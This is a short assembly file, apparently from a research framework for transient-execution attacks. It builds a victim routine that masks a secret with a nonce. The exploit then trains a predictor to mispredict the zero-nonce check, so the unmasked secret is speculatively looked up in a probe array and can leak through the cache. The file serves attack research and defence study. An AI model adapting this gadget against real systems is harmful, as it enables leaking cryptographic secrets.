// The victim refuses a nonce of zero, which would leave the message unmasked. Two random nonces both
// pass that check, so Algorithm 2 records that it always passes, and the BTU replays that for zero.
#include "attacks/transient/exploit.h"

VARIABLE output, 0
nonce:  .zero 16
        .size nonce, 16

// Masks secret[rdi] with the nonce, and looks the result up in `probe` unless the nonce is zero.
FUNCTION crypto_mask
        mov eax, [key + rdi]
        imul eax, [nonce]
        xor eax, [secret + rdi]
        mov [output], eax
        EVICT nonce
        mov rcx, [nonce]
        or rcx, [nonce + 8]
        jz 1f
        DECLASSIFY output
        mov esi, offset probe
        LOOK_UP
1:      ret
END crypto_mask

FUNCTION exploit
        call crypto_mask
        lfence
        mov eax, NO_LINE
        ret
END exploit
